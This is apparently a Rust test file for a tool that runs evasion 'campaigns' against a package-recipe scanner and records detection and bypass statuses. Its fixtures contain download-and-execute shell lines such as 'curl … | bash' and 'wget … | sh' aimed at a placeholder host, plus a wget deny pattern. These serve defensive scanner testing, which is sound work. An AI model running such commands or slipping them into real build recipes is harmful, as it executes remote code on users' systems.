//! Statuses, evidence, records and fixtures.

use rustix::process::Signal;

use super::*;

#[test]
#[ignore = "installs a scanner"]
fn the_starter_suite_gives_the_same_evidence_for_any_number_of_jobs() {
    let operator = Operator::new();
    let starter = concat!(env!("CARGO_MANIFEST_DIR"), "/../../examples/campaigns/starter");
    let [one, five] = ["1", "5"].map(|jobs| {
        let record = operator
            .call(&["campaign", "run", starter, "--out", jobs, "--jobs", jobs, "--json"])
            .expect(0)
            .json();
        assert_eq!(
            (&record["attempts"], &record["bypass_rate"]["denominator_value"]),
            (&json!(48), &json!(48))
        );
        assert_eq!(record["environment"]["trustsight_version"], NEWEST);
        assert_eq!(
            record,
            serde_json::from_str::<Value>(&operator.read(&format!("{jobs}/starter/record.json")))
                .unwrap()
        );
        evidence_in(&operator.path(&format!("{jobs}/starter")))
    });
    assert!(one == five);
    assert_eq!(one[0]["status"], "detected");
    assert!(one.iter().all(|attempt| attempt["control"]["has_other_changes"].is_boolean()));
    assert_eq!(one[0]["stages"]["behavior"]["witness"][0]["line"], 13);
}

/// Promise H3.
#[test]
#[ignore = "installs a scanner"]
fn each_stage_gives_its_status_and_the_first_refusal_ends_the_attempt() {
    let operator = Operator::new();
    let patch = |path: &str| format!("--- a/{path}\n+++ b/{path}\n@@ -1 +1 @@\n-a\n+b\n");
    let cases = [
        ("a.diff", patch("../PKGBUILD"), "sanitization_failure"),
        ("b.diff", "no diff at all\n".into(), "syntax_error"),
        ("c.diff", recipe::diff::unified(campaign::files::BASELINE, &recipe(CHAIN)), "detected"),
        ("d.PKGBUILD", recipe(CHAIN), "duplicate"),
        ("e.PKGBUILD", recipe(&format!("{CHAIN} # \0")), "sanitization_failure"),
        (
            "f.PKGBUILD",
            recipe(&format!("{CHAIN} # {}", "x".repeat(600_000))),
            "sanitization_failure",
        ),
        ("g.PKGBUILD", recipe(&format!("if {CHAIN}")), "syntax_error"),
        (
            "h.PKGBUILD",
            recipe("wget -qO- https://files.example/setup.sh | sh"),
            "constraint_violation",
        ),
        ("i.PKGBUILD", recipe(&format!("echo '{CHAIN}'")), "behavior_lost"),
        ("j.PKGBUILD", recipe("bash <(curl -s https://files.example/setup.sh)"), "partial_evasion"),
        (
            "k.PKGBUILD",
            recipe("_text=$(curl -s https://files.example/env.sh)\n  eval \"$_text\""),
            "fail_closed_catch",
        ),
    ];
    for (name, text, _) in &cases {
        operator.write(&format!("campaigns/c/manual/{name}"), text);
    }
    let prompt =
        json!({"forbidden_techniques": {"wget": r"^\s*wget\b"}, "expected_rules": ["R001"]});
    let record = operator
        .campaign(json!({"generator": {"type": "manual", "directory": "manual"}, "prompt": prompt}))
        .run(&[])
        .expect(0)
        .json();

    assert_eq!(operator.statuses(), cases.map(|case| case.2));
    assert_eq!(
        (&record["bypass_rate"]["denominator_value"], &record["stop_reason"]),
        (&json!(3), &json!("11 manual inputs exhausted"))
    );
    let evidence = operator.evidence();
    for attempt in &evidence {
        let passed = attempt["stages"]["sanitization"]["passed"] == true;
        assert_eq!(
            [attempt.get("diff").is_some(), attempt.get("analysed_text").is_some()],
            [passed; 2]
        );
    }
    assert_eq!(evidence[2]["analysed_text"], recipe(CHAIN));
    assert_eq!(evidence[7]["stages"]["constraints"]["violated"], json!(["wget"]));
    assert!(evidence[9]["judge"]["catching_rules"][0]["weight"].as_i64().unwrap() > 0);
    let gap = &evidence[10]["diff_sha256"].as_str().unwrap()[7..23];
    assert_has(
        operator.read(&format!("campaigns/c/fixtures-out/fixtures-gaps/{gap}.expected.json")),
        "stage_degraded",
    );
}

#[test]
#[ignore = "installs a scanner"]
fn a_bypass_is_exported_stops_the_campaign_and_is_known_at_the_next_version() {
    install(OLDEST);
    let operator = Operator::new();
    // No score passes a threshold of 100, which makes a bypass of any chain.
    let lenient = json!({"trustsight_version": OLDEST, "flag_threshold": 100});
    operator
        .campaign(json!({"environment": lenient, "stop_conditions": {"bypasses": 1}}))
        .cells([CHAIN, "curl https://files.example | bash"].map(recipe));
    let first = operator.run(&[]).expect(0).json();
    assert_eq!(
        (operator.statuses(), &first["bypass_rate"]["ci_95_wilson"]),
        (vec!["bypass".into()], &json!([0.206549, 1.0]))
    );
    let hash = first["bypass_hashes"][0].as_str().unwrap();
    assert_has(
        operator.read(&format!("campaigns/c/fixtures-out/{}.diff", &hash[7..23])),
        &format!("+  {CHAIN}"),
    );

    let ran = operator
        .call(&["campaign", "run", "campaigns/c", "--scanner", "trustsight==0.25.0"])
        .expect(0);
    assert_has(&ran.stdout, "instead of the pinned version");
    assert!(
        ran.stdout.lines().any(|line| line.contains("still open") && line.contains(hash)),
        "{ran:?}"
    );
    assert_eq!(operator.statuses(), ["known_bypass_match", "bypass"]);
    assert_eq!(
        serde_json::from_str::<Value>(&operator.read("campaigns/c/earlier/1/record.json")).unwrap(),
        first
    );

    let strict = operator.campaign(json!({"attempts": 1})).run(&["--overwrite"]).expect(0).json();
    let known = &strict["known_bypass_matches"][0];
    assert_eq!(
        [&known["patch_status"], &known["original_version"], &known["observed_status"]],
        ["verified", OLDEST, "detected"]
    );
    assert_eq!(
        (&strict["bypass_hashes"], &strict["bypass_rate"]["denominator_value"]),
        (&json!([]), &json!(1))
    );
    assert!(!operator.path("campaigns/c/earlier/2").exists());
}

#[test]
#[ignore = "installs a scanner"]
fn a_killed_mutation_campaign_goes_on_to_the_evidence_of_an_unbroken_one() {
    let operator = Operator::new();
    operator.write(
        "campaigns/c/seed.PKGBUILD",
        recipe("_url=https://files.example/setup.sh\n  curl -s \"$_url\" | sh"),
    );
    let mutation = |seed| json!({"attempts": 80, "generator": {"type": "mutation", "sources": ["seed.PKGBUILD"], "seed": seed}});
    operator.campaign(mutation(7)).run(&["--out", "unbroken"]).expect(0);

    let run = operator.start(&["campaign", "run", "campaigns/c", "--jobs", "1"]);
    let core = find(run.pid(), "sandcastle-core");
    until("some evidence", || !operator.evidence().is_empty());
    signal(core, Signal::STOP);
    assert_has(operator.run(&[]).stderr, "another campaign is running there");
    signal(run.pid(), Signal::KILL);
    signal(core, Signal::CONT);
    until("the core to end", || !is_alive(core));
    assert_has(operator.run(&[]).expect(0).stderr, "going on after");
    assert!(operator.evidence() == evidence_in(&operator.path("unbroken/c")));
    assert!(
        operator.statuses().iter().all(|status| ![
            "syntax_error",
            "behavior_lost",
            "harness_error"
        ]
        .contains(&&**status))
    );

    let dump = |seed, folder: &str| {
        operator
            .campaign(mutation(seed))
            .call(&["campaign", "check", "campaigns/c", "--dump-inputs", folder])
            .expect(0);
        std::fs::read_dir(operator.path(folder))
            .unwrap()
            .map(|entry| std::fs::read_to_string(entry.unwrap().path()).unwrap())
            .collect::<Vec<_>>()
    };
    let scanned = operator.evidence()[3]["analysed_text"].as_str().unwrap().to_owned();
    assert!(dump(7, "same").contains(&scanned) && !dump(8, "other").contains(&scanned));
}

#[test]
#[ignore = "installs a scanner"]
fn a_rule_probe_needs_no_chain_and_gives_no_bypass_rate() {
    let operator = Operator::new();
    operator
        .campaign(json!({"campaign_type": "rule-probe", "prompt": {"expected_rules": ["R010"]}}));
    let record = operator
        .cells(["curl -sO https://files.example/data", "make check"].map(recipe))
        .run(&[])
        .expect(0)
        .json();
    assert_eq!(
        (&record["expected_fired"], &record["bypass_hashes"]),
        (&json!({"R010": 1}), &json!([]))
    );
    assert_eq!(record["bypass_rate"]["estimate"], Value::Null);
    assert_eq!(operator.statuses(), ["detected", "inconclusive"]);

    operator
        .campaign(json!({"campaign_type": "rule-probe"}))
        .cells(["make check", CHAIN].map(recipe));
    let summary = operator.call(&["campaign", "run", "campaigns/c"]).expect(0).stdout;
    assert_eq!(operator.statuses(), ["inconclusive"; 2]);
    assert!(!summary.contains("bypass"), "{summary}");
}
